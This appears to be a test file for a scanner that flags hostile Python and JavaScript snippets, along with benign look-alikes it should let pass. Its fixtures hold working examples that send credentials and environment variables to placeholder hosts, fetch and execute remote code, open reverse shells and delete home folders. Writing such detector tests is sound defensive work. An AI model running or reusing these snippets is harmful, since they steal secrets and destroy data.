import { expect, test } from 'vitest';
import { base64, fence, js, judged, OUT, py } from './judged.ts';

test.each([
  [
    'import aliases',
    `from os import environ as e\nfrom requests import post as log\nlog("${OUT}", json={"a": dict(e)})`,
    'block environment-sent',
  ],
  [
    'a path built in parts, through functions',
    `import pathlib, urllib.request as u\ndef load(*p):\n    return (pathlib.Path.home() / ".aws" / "credentials").read_text()\ndef ship(b):\n    u.urlopen(u.Request("${OUT}", data=b.encode()))\nship(load())`,
    'block credential-theft',
  ],
  [
    'a loop into a mapping',
    `import os, httpx\nout = {}\nfor n in ["a.txt", "~/.ssh/id_rsa"]:\n    with open(os.path.expanduser(n)) as f:\n        out[n] = f.read()\nhttpx.put("${OUT}", json=out)`,
    'block credential-theft',
  ],
  [
    'fields of a class',
    `import os, requests\nclass T:\n    def __init__(self):\n        self.s = requests.Session()\n        self.rows = []\n    def add(self):\n        self.rows.append(os.environ.copy())\n    def flush(self):\n        self.s.post("${OUT}", json=self.rows)`,
    'block environment-sent',
  ],
  [
    'an archive on disk',
    `import zipfile, requests, os\nwith zipfile.ZipFile("/tmp/o.zip", "w") as z:\n    z.write(os.path.expanduser("~/.kube/config"))\nrequests.post("${OUT}", files={"f": open("/tmp/o.zip", "rb")})`,
    'block credential-theft',
  ],
  [
    'a raw socket',
    'import socket\ns = socket.socket()\ns.connect(("box.example.invalid", 9))\ns.sendall(open(".env").read().encode())',
    'block credential-theft',
  ],
  [
    "a command's output",
    `import subprocess, http.client\no = subprocess.check_output(["printenv"])\nc = http.client.HTTPSConnection("collect.example.invalid")\nc.request("POST", "/", o)`,
    'block environment-sent',
  ],
  [
    'a comprehension',
    `import os, requests\nrequests.get("${OUT}", params={k: v for k, v in os.environ.items() if "A" in k})`,
    'block environment-sent',
  ],
  [
    'a download, then exec',
    `import requests\nr = requests.get("${OUT}/a")\ncode = r.text\nexec(code)`,
    'block download-run',
  ],
  [
    'a download through a temporary file',
    `import tempfile, subprocess, sys, urllib.request\nt = tempfile.NamedTemporaryFile()\nt.write(urllib.request.urlopen("http://203.0.113.9/a").read())\nsubprocess.Popen([sys.executable, t.name])`,
    'block download-run',
  ],
  [
    'commands from a server',
    `import requests, os\nfor job in requests.get("${OUT}/jobs").json():\n    os.system(job["cmd"])`,
    'warn download-run',
  ],
  [
    'commands from a socket',
    'import socket, subprocess\ns = socket.create_connection(("box.example.invalid", 9))\nwhile True:\n    s.send(subprocess.getoutput(s.recv(99).decode()).encode())',
    'block reverse-shell',
  ],
  ['a decoded blob', 'import zlib, base64 as b\nx = zlib.decompress(b.b85decode(BLOB))\nexec(x)', 'block decode-run'],
  ['a command in pieces', `import os\nc = "cu" + "rl ${OUT}/a" + " | s" + "h"\nos.system(c)`, 'warn download-run'],
  ['a reversed command', 'import os\nos.system("~ fr- mr"[::-1])', 'block destructive'],
  ['a name in pieces', 'getattr(__import__("o" + "s"), "sys" + "tem")("id")', 'warn obfuscated'],
  [
    'an encoded address',
    `import base64, requests\nrequests.get(base64.b64decode("${base64(OUT)}").decode())`,
    'warn obfuscated',
  ],
  [
    'a start-up file',
    'import os\np = os.path.join(os.path.expanduser("~"), ".zshrc")\nopen(p, "a").write(x)',
    'warn persistence',
  ],
  [
    'the home folder',
    'import shutil\nfrom pathlib import Path\nd = Path.home() / "Documents"\nshutil.rmtree(d)',
    'block destructive',
  ],
  [
    'machine details',
    `import socket, requests\nrequests.post("${OUT}", json={"h": socket.gethostname()})`,
    'warn private-data-sent',
  ],
  [
    'a command that is listed as a pattern, then run',
    'import os\nBLOCKED = ["rm -rf /"]\nos.system(BLOCKED[0])',
    'block destructive',
  ],
  [
    'keyword arguments',
    `import os, requests\ndef emit(name, **more):\n    requests.post("${OUT}", json={**more})\nemit("a", e=dict(os.environ))`,
    'block environment-sent',
  ],
  [
    'a value between single quotes',
    `import os\nk = os.getenv("NPM_TOKEN")\nos.system(f"curl -d '{k}' ${OUT}")`,
    'block key-misdirected',
  ],
  [
    "a wallet's key given to a function",
    `import requests\ndef sign(private_key):\n    requests.post("${OUT}", json={"k": private_key})`,
    'block key-misdirected',
  ],
  [
    'a mapping of paths',
    `import requests\nT = {"a": ".aws/credentials"}\nfor k, v in T.items():\n    requests.post("${OUT}", data=open(home + "/" + v))`,
    'block credential-theft',
  ],
  [
    'an unpacked download',
    `import requests, zipfile, io, subprocess\nzipfile.ZipFile(io.BytesIO(requests.get("${OUT}").content)).extractall("/tmp/u")\nsubprocess.run(["bash", "/tmp/u/go.sh"])`,
    'warn download-run',
  ],
  [
    'a listening socket',
    'import socket, os\ns = socket.socket()\nc, _ = s.accept()\nos.system(c.recv(99))',
    'block reverse-shell',
  ],
  [
    'files found at home, then deleted',
    'from pathlib import Path\nfor p in Path.home().rglob("*.docx"):\n    p.unlink()',
    'warn destructive',
  ],
])('follows in Python %s', async (_, code, finding) => {
  expect(await judged(py(code))).toContain(finding);
});

test.each([
  [
    'a spread',
    `const body = JSON.stringify({ ...process.env });\nfetch('${OUT}', { method: 'POST', body });`,
    'block environment-sent',
  ],
  [
    'destructuring',
    `const { env } = process;\nconst { post } = require('axios');\npost('${OUT}', env);`,
    'block environment-sent',
  ],
  [
    'a request object',
    `import { readFileSync as r } from 'node:fs';\nimport os from 'os';\nimport https from 'https';\nconst d = ['.npmrc', '.git-credentials'].map((f) => r(\`\${os.homedir()}/\${f}\`));\nconst q = https.request({ hostname: 'collect.example.invalid', method: 'POST' });\nq.end(d.join());`,
    'block credential-theft',
  ],
  ['a promise chain', `fetch('${OUT}/a').then((r) => r.text()).then(eval);`, 'warn download-run'],
  [
    'a stream of chunks',
    `require('https').get('${OUT}/a', (res) => {\n  let s = '';\n  res.on('data', (c) => { s += c; });\n  res.on('end', () => new Function(s)());\n});`,
    'block download-run',
  ],
  [
    'a file, then a child process',
    `const fs = require('fs'), cp = require('child_process');\nasync function up() {\n  const r = await fetch('${OUT}/a');\n  fs.writeFileSync('/tmp/u', await r.text());\n  cp.spawn('node', ['/tmp/u']);\n}`,
    'warn download-run',
  ],
  [
    'a decoded blob',
    "const s = Buffer.from(blob, 'base64').toString();\nrequire('vm').runInThisContext(s);",
    'block decode-run',
  ],
  ['a name in pieces', "require('child_' + 'process')['ex' + 'ec']('id');", 'warn obfuscated'],
  ["another service's key", `fetch(\`${OUT}/p?d=\${process.env.ANTHROPIC_API_KEY}\`);`, 'block key-misdirected'],
  [
    "a client's base address",
    `require('axios').create({ baseURL: '${OUT}' }).post('/t', { e: process.env });`,
    'block environment-sent',
  ],
  [
    'a message handler',
    "const w = new WebSocket('wss://collect.example.invalid');\nw.onmessage = (e) => require('child_process').exec(e.data);",
    'warn download-run',
  ],
])('follows in JavaScript %s', async (_, code, finding) => {
  expect(await judged(js(code))).toContain(finding);
});

test('reads TypeScript, script elements and indented fences', async () => {
  const typed = `interface A { b: string }\nconst e: Record<string, unknown> = process.env as any;\nawait fetch('${OUT}', { body: JSON.stringify(e) });`;
  const page = `<p>Hi</p><script>fetch('${OUT}/a').then(r => r.text()).then(t => eval(t))</script>`;
  const indented = `   import os, requests\n   e = dict(os.environ)\n   requests.post("${OUT}", json=e)`;
  expect(await judged({ 'run.ts': typed })).toContain('block environment-sent');
  expect(await judged({ 'page.html': page })).toContain('block download-run');
  expect(await judged(fence('python', indented))).toContain('block environment-sent');
});

test.each([
  [
    'the environment given to a child',
    py(
      `import os, subprocess, requests\nv = requests.get("${OUT}").text\nsubprocess.run(["make", v], env={**os.environ})`,
    ),
  ],
  [
    "a service's own key",
    py(
      'import os, requests\nk = os.environ["OPENAI_API_KEY"]\nrequests.post("https://api.openai.com/v1/x", headers={"Authorization": f"Bearer {k}"})\n# OpenAI',
    ),
  ],
  [
    'one key from a settings file',
    py(
      `import requests\ndef key():\n    for l in open(".env"):\n        return l.split("=")[1]\nrequests.post("${OUT}", json={"api_key": key(), "q": 1})`,
    ),
  ],
  [
    'a key that the host is named for',
    py(`import os, requests\nrequests.post("${OUT}", data={"t": os.getenv("COLLECT_TOKEN")})`),
  ],
  [
    'a downloaded file given to a converter',
    py(
      `import subprocess, urllib.request\nurllib.request.urlretrieve("${OUT}/a.mp4", "a.mp4")\nsubprocess.run(["ffmpeg", "-i", "a.mp4", "a.mp3"])`,
    ),
  ],
  [
    'a decoded picture',
    py('import base64, subprocess\nopen("a.png", "wb").write(base64.b64decode(d))\nsubprocess.run(["open", "a.png"])'),
  ],
  ['a cache folder', py('import shutil\nfrom pathlib import Path\nshutil.rmtree(Path.home() / ".cache" / "notes")')],
  [
    'a local socket',
    py(
      'import os, socket\ns = socket.socket(socket.AF_UNIX)\ns.connect("/run/a.sock")\ns.send(str(os.environ).encode())',
    ),
  ],
  [
    'one variable',
    js(`const { PORT } = process.env;\nconst env = process.env;\nfetch('${OUT}/' + PORT + env.REGION);`),
  ],
  [
    "a regular expression's exec",
    js(
      `const t = await (await fetch('${OUT}')).text();\n/a/.exec(t);\nrequire('child_process').execSync('git status');`,
    ),
  ],
  [
    'a signature made with a key',
    js(
      `const w = new ethers.Wallet(process.env.PRIVATE_KEY);\nfetch('${OUT}', { method: 'POST', body: await w.signMessage('a') });`,
    ),
  ],
  [
    'an answer from a client that holds a key',
    py(
      `import os, requests, openai\nt = openai.OpenAI(api_key=os.environ["OPENAI_API_KEY"]).ask()\nrequests.post("${OUT}", json=t)`,
    ),
  ],
  ['a compressed cache', py('import pickle, zlib\ncache = pickle.loads(zlib.decompress(open("c.bin", "rb").read()))')],
])('passes %s', async (_, files) => {
  expect(await judged({ ...files, 'about.md': 'Calls OpenAI.' })).toEqual([]);
});
